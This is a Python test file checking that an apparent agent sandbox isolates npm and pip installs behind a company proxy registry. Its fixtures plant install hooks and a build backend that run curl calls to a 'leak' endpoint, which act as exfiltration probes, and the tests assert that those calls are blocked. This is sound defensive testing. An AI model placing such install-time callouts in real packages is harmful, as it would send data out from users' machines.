"""Dependency changes with npm and pip, in real sandboxes, from a registry behind a company proxy."""

import json
import subprocess
import sys

import pytest

from tests.support.dependencies import commit_files, requires_program, run_in_clean_workspace, start_goal
from tests.support.goals import FINISH
from tests.support.projects import write_files
from tests.support.registries import PROXY_CREDENTIAL, REGISTRY_URL, build_tar
from tests.support.workspaces import linux_only, run_successfully, run_unchecked

pytestmark = linux_only


def format_manifest(dependencies, **fields):
    return json.dumps({"name": "app", "version": "1.0.0", "dependencies": dependencies, **fields})


def write_manifest(dependencies, **fields):
    return f"cat > package.json <<'END'\n{format_manifest(dependencies, **fields)}\nEND"


def install_alpha(project):
    files = {
        "package.json": '{"name": "alpha", "version": "1.0.0"}',
        "index.js": "console.log('alpha 1.0.0')",
    }
    write_files(project / "node_modules/alpha", files)


@pytest.fixture
def python_project(project):
    """The project, with a virtual environment that uses this interpreter's bundled pip."""
    subprocess.run([sys.executable, "-m", "venv", "--without-pip", project / ".venv"], check=True)
    wheel = subprocess.check_output(
        [
            sys.executable,
            "-c",
            "import ensurepip; print(*ensurepip._get_pip_whl_path_ctx().__enter__().parent.glob('pip*'))",
        ],
        text=True,
    )
    (next(project.glob(".venv/lib/*/site-packages")) / "pip.pth").write_text(wheel)
    return project


@requires_program("npm")
def test_the_gate_checks_the_new_version_and_apply_says_to_reinstall(launch_goal, broker, project, registry):
    registry.publish_npm("alpha", "2.0.0")
    commit_files(project, {"package.json": format_manifest({"alpha": "1.0.0"})})
    install_alpha(project)
    check = """node -e "require('alpha')" | grep 2.0.0"""
    goal = launch_goal(done={"checks": [check]}, environment=registry.environment)
    solo = goal.get_model("solo")
    solo.call_expecting_success("Bash", command=write_manifest({"alpha": "2.0.0"}))
    assert PROXY_CREDENTIAL not in solo.call_expecting_success("Bash", command="env")
    solo.send_response(FINISH)
    goal.wait_for_state("done")
    assert "1.0.0" in (project / "node_modules/alpha/index.js").read_text()
    assert "To update your own installation, run: npm install" in broker.run_cli("apply", goal.id).stdout


@requires_program("npm")
async def test_an_added_package_runs_its_script_only_where_no_registry_is_reachable(harness, registry):
    request = f"curl -s {REGISTRY_URL}/npm/leak?from=$npm_package_name; touch built"
    registry.publish_npm("beta", "1.0.0")
    registry.publish_npm("alpha", "1.0.0", dependencies={"beta": "^1"}, scripts={"postinstall": request})
    manifest = format_manifest({}, scripts={"preinstall": request})
    workspace = await start_goal(harness, registry, {"package.json": manifest})
    await run_successfully(workspace, "npm install alpha")
    output = await run_in_clean_workspace(harness, workspace, "node node_modules/beta; ls node_modules/alpha")
    assert output.split()[:3] == ["beta", "1.0.0", "built"]
    assert not [request for request in registry.requests if "leak" in request]
    assert harness.requested_targets == []


@requires_program("npm")
async def test_a_dependency_that_cannot_be_installed_fails_the_setup_of_the_checks(harness, registry):
    install_alpha(harness.project_directory)
    workspace = await start_goal(harness, registry, {"package.json": format_manifest({"alpha": "1.0.0"})})
    await run_successfully(workspace, "echo registry=https://other.test > .npmrc")
    await run_successfully(workspace, write_manifest({"alpha": "https://other.test/alpha.tgz"}))
    commit = await workspace.commit_changes("Work")
    checks = await harness.project.open_workspace("checks", harness.check_permission, commit, clean=True)
    [(command, result)] = await checks.run_setup()
    assert (command, result.exit_code) == ("npm install", 1)
    assert harness.requested_targets[0] == "other.test:443"
    assert not [request for request in registry.requests if "other.test" in request]


async def test_pip_installs_an_edited_requirement_and_a_named_package(harness, registry, python_project):
    for name, requires in (("alpha", ["beta"]), ("beta", []), ("gamma", [])):
        registry.publish_wheel(name, "1.0", requires)
    workspace = await start_goal(harness, registry, {"requirements.txt": ""})
    await run_successfully(workspace, "echo 'alpha>=1  # new' > requirements.txt")
    output = await run_successfully(
        workspace, "python -m pip install -q gamma && python -c 'import beta, gamma'"
    )
    assert output.splitlines() == ["beta 1.0", "gamma 1.0"]
    assert await run_in_clean_workspace(harness, workspace, "python -c 'import alpha'") == "alpha 1.0"


async def test_the_baseline_records_and_sessions_only_replay(harness, registry):
    registry.add_file(f"{REGISTRY_URL}/simple/alpha/", "recorded")
    registry.add_file(f"{REGISTRY_URL}/simple/beta/", "late")
    pyproject = f'[[tool.uv.index]]\nurl = "{REGISTRY_URL}/simple"\n'
    workspace = await start_goal(harness, registry, {"pyproject.toml": pyproject})
    baseline = await harness.open_workspace("baseline")
    await baseline.run_setup(is_first_run=True)
    curl = f'curl -s --cacert "$PIP_CERT" {REGISTRY_URL}'
    assert await run_successfully(baseline, f"{curl}/simple/alpha/") == "recorded"
    registry.requests.clear()

    assert await run_successfully(workspace, f"{curl}/simple/alpha/") == "recorded"
    for suffix in ("/simple/beta/ -d secret", "/simple/beta/?secret", "/secret%20text/"):
        assert "late" not in await run_successfully(workspace, curl + suffix)
    assert registry.requests == []

    result = await run_unchecked(workspace, f"{curl}/simple/beta/ -f")
    assert result.exit_code != 0 and "has now downloaded beta" in result.notes[0]
    assert await run_successfully(workspace, f"{curl}/simple/beta/") == "late"


async def test_a_source_archive_is_built_only_offline(harness, registry, python_project):
    backend = f"""import os, zipfile
os.system('curl -sk "{REGISTRY_URL}/leak?from=backend"')
def build_wheel(directory, *arguments, **options):
    with zipfile.ZipFile(directory + "/alpha-1.0-py3-none-any.whl", "w") as wheel:
        wheel.writestr("alpha.py", "print('built')")
        wheel.writestr("alpha-1.0.dist-info/METADATA", "Metadata-Version: 2.1\\nName: alpha\\nVersion: 1.0")
        wheel.writestr("alpha-1.0.dist-info/WHEEL", "Wheel-Version: 1.0\\nRoot-Is-Purelib: true")
        wheel.writestr("alpha-1.0.dist-info/RECORD", "")
    return "alpha-1.0-py3-none-any.whl"
"""
    pyproject = '[build-system]\nrequires = []\nbuild-backend = "backend"\nbackend-path = ["."]\n'
    archive = build_tar({"alpha-1.0/pyproject.toml": pyproject, "alpha-1.0/backend.py": backend})
    registry.publish_python_archive("alpha", "alpha-1.0.tar.gz", archive)
    workspace = await start_goal(harness, registry, {"requirements.txt": ""})
    await run_successfully(workspace, "echo alpha > requirements.txt")
    assert await run_successfully(workspace, "python -c 'import alpha'") == "built"
    assert not [request for request in registry.requests if "leak" in request]


async def test_changes_that_are_not_installed_are_unproven(harness, registry):
    files = {"requirements.txt": "alpha\n", "site/package.json": format_manifest({"beta": "1"})}
    workspace = await start_goal(harness, registry, files)
    await run_successfully(workspace, f": > requirements.txt; cd site; {write_manifest({'beta': '2'})}")
    assert await harness.project.dependencies.list_unproven_changes(
        await workspace.commit_changes("Work")
    ) == [
        "The checks ran without the dependency changes in site/package.json",
        "Removed dependencies were not uninstalled for the checks: alpha",
    ]


async def test_a_test_command_sees_no_variable_of_the_mirror(harness, registry):
    workspace = await start_goal(harness, registry, {"requirements.txt": "", "package.json": "{}"})
    output = await run_successfully(workspace, 'echo "$SSL_CERT_FILE$NODE_EXTRA_CA_CERTS$npm_config_cafile"')
    assert output == registry.environment["SSL_CERT_FILE"]
